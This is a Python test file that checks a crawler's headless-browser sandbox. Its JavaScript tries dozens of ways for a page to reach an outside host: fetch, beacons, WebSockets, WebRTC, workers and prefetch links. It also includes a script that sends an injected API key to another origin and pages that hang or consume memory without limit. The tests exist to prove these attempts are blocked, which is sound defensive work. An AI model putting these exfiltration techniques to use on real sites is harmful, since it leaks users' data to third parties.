"""What a page cannot make the browser do."""

import socket

import pytest
import trio

from crawler.browser import session
from crawler.browser.session import Browser
from crawler.browser.tab import Tab
from crawler.errors import Blocked, Refused
from crawler.harvest.client import connect
from crawler.kinds import open_source
from crawler.settings.load import load_source
from tests.support.app import shell
from tests.support.server import Reply, Server

pytestmark = [pytest.mark.slow, pytest.mark.usefixtures("chromium")]

ESCAPES = """
const ways = (there) => [
  () => fetch(`${there}/fetch`, {mode: "no-cors"}),
  () => fetch(`${there}/kept`, {method: "POST", keepalive: true, mode: "no-cors"}),
  () => { const call = new XMLHttpRequest(); call.open("GET", `${there}/xhr`); call.send(); },
  () => new WebSocket(there.replace("http", "ws")),
  () => new EventSource(`${there}/events`),
  () => new WebTransport(there.replace("http", "https")).ready,
  () => import(`${there}/module.js`),
  () => importScripts(`${there}/imported.js`),
];
const attempt = (way) => Promise.resolve().then(way).catch(() => {});
const inWorker = `const attempt = ${attempt}; (${ways})("${there}").map(attempt);`;
const blob = URL.createObjectURL(new Blob([inWorker], {type: "text/javascript"}));
const peer = async (window) => {
  const host = there.slice(7);
  const urls = [`stun:${host}`, `turn:${host}`, `turn:${host}?transport=tcp`];
  const call = new window.RTCPeerConnection({iceServers: [{urls, username: "a", credential: "b"}]});
  call.createDataChannel("out");
  await call.setLocalDescription();
};
app.innerHTML = `<img src="${there}/image"><script src="${there}/script"><\\/script>
  <iframe src="${there}/frame"></iframe><iframe name="blank"></iframe>
  <iframe sandbox="allow-scripts" srcdoc='<script>fetch("${there}/inner")<\\/script>'></iframe>
  <object data="${there}/object"></object><video src="${there}/video" autoplay></video>
  <style>@import "${there}/style"; @font-face {font-family: f; src: url(${there}/font)}</style>
  <form action="${there}/form" method="post" target="blank"></form>
  <a href="${there}/file" download ping="${there}/ping" target="_blank">File</a>
  ${["preconnect", "dns-prefetch", "prefetch", "prerender", "preload", "manifest", "icon"]
    .map((rel) => `<link rel="${rel}" as="script" href="${there}/${rel}">`).join("")}`;
const rules = Object.assign(document.createElement("script"), {type: "speculationrules"});
rules.text = JSON.stringify({prefetch: [{urls: [there]}], prerender: [{urls: [there]}]});
[
  ...ways(there),
  () => document.head.append(rules),
  () => navigator.sendBeacon(`${there}/beacon`),
  () => fetchLater(`${there}/later`),
  () => new Worker(blob),
  () => new SharedWorker(blob),
  () => navigator.serviceWorker.register("/worker.js"),
  () => peer(window),
  () => peer(frames.blank),
  () => open(`${there}/window`),
  () => document.forms[0].submit(),
  () => app.querySelector("a").click(),
  () => fetch("/redirect"),
  () => fetch("/private/data"),
  () => fetch("/matomo.php"),
  () => (new Image().src = "/picture"),
  () => fetch("/allowed"),
].map(attempt);
onpagehide = () => navigator.sendBeacon(`${there}/leaving`);
"""


def source_at(url, **settings):
    return load_source(url, {"rate": 0.0, **settings})


async def text_of(browser, url):
    async with browser.working():
        tab = Tab(browser)
        await tab.load(url)
        return (await tab.page()).body.decode()


async def test_a_page_reaches_nothing_but_through_the_client():
    with (
        socket.create_server(("127.0.0.1", 0)) as stranger,
        socket.socket(type=socket.SOCK_DGRAM) as datagrams,
    ):
        datagrams.bind(stranger.getsockname())
        there = f"http://127.0.0.1:{stranger.getsockname()[1]}"
        pages = {
            "/": shell(f'const there = "{there}"; {ESCAPES}'),
            "/robots.txt": Reply("User-agent: *\nDisallow: /private/", kind="text/plain"),
            "/redirect": Reply(status=302, headers={"Location": there}),
            "/leaving": shell(f'location = "{there}/navigation"'),
        }
        with Server(lambda asked: pages.get(asked.path)) as site:
            loaded = source_at(site.origin)
            async with connect(loaded) as web:
                browser = Browser(loaded.settings, web)
                async with browser.working():
                    await (tab := Tab(browser)).load(site.origin)
                    await tab.wait_for_change()
                    await tab.load(f"{site.origin}/leaving")
        stranger.setblocking(False)
        with pytest.raises(BlockingIOError):
            stranger.accept()
        with pytest.raises(BlockingIOError):
            datagrams.recv(1, socket.MSG_DONTWAIT)
    assert {asked.path for asked in site.asked} == {*pages, "/allowed"}
    assert web.gate.requests == len(site.asked)


async def test_secrets_stay_with_their_origin_and_scripts_get_their_cookies():
    with Server(lambda asked: Reply("")) as other:

        def answer(asked):
            script = f"""document.cookie = "made=here";
                fetch("/next", {{headers: {{copy: document.cookie}}}});
                fetch("{other.origin}/?" + app.nextSibling.data)"""
            page = shell(script, asked.headers.get("x-api-key"))
            return Reply(page.body, headers={"Set-Cookie": "xsrf=abc"})

        with Server(answer) as site:
            request = {"headers": {"X-Api-Key": "k7f3a9c1d5e8b2f4"}}
            loaded = source_at(site.origin, request=request, allow_hosts=[other.origin[7:]])
            async with connect(loaded) as web:
                await text_of(Browser(loaded.settings, web), site.origin)
    assert other.asked[-1].target.startswith("/?")
    assert "k7f3a9c1d5e8b2f4" not in repr(other.asked)
    (sent,) = site.asked_for("/next")
    assert "xsrf=abc" in sent.headers["copy"] and "made=here" in sent.headers["cookie"]


async def test_a_page_that_hangs_or_eats_memory_costs_only_itself(monkeypatch):
    pages = {
        "/hangs": shell("for (;;) alert('Wait');"),
        "/eats": shell("const all = []; for (;;) all.push(new Array(1e7).fill(0.5));"),
        "/fine": shell("app.append('All is ' + 'well')"),
    }
    with Server(lambda asked: pages.get(asked.path)) as site:
        loaded = source_at(site.origin)
        async with connect(loaded) as web:
            browser = Browser(loaded.settings, web)
            with pytest.raises(Refused, match="memory"):
                await text_of(browser, f"{site.origin}/eats")
            assert "All is well" in await text_of(browser, f"{site.origin}/fine")
            monkeypatch.setattr(session, "STEP_SECONDS", 1)
            with pytest.raises(Refused, match="busy"):
                await text_of(browser, f"{site.origin}/hangs")
            assert browser.chromium is None


@pytest.mark.parametrize(
    ("script", "words"),
    [
        ("location = '/challenge'", "challenge"),
        (
            """app.innerHTML = `<input type=search><div role=dialog><h2>Terms of use</h2>
            <button onclick="fetch('/passed')">I agree</button></div>`""",
            "terms",
        ),
    ],
)
async def test_it_passes_no_challenge_and_accepts_no_terms(script, words):
    challenge = Reply("<title>Just a moment...</title><script>fetch('/passed')</script>")
    pages = {"/": shell(script), "/challenge": challenge}
    with Server(lambda asked: pages.get(asked.path)) as site:
        loaded = source_at(site.origin)
        async with connect(loaded) as web:
            with pytest.raises(Blocked, match=words):
                await open_source(loaded.settings, web, None)
    assert not site.asked_for("/passed")


async def test_sources_take_turns_with_a_bounded_number_of_browsers(monkeypatch):
    monkeypatch.setattr(session, "MOST_BROWSERS", 1)
    monkeypatch.setattr(session, "TURN_SECONDS", 0)
    counts = []

    def answer(asked):
        counts.append(sum(browser.chromium is not None for browser in browsers))
        return shell("")

    with Server(answer) as site:
        loaded = source_at(site.origin, obey_robots=False)
        async with connect(loaded) as web, trio.open_nursery() as nursery:
            browsers = [Browser(loaded.settings, web) for _ in range(2)]
            for browser in browsers:
                nursery.start_soon(text_of, browser, site.origin)
    assert counts == [1, 1]
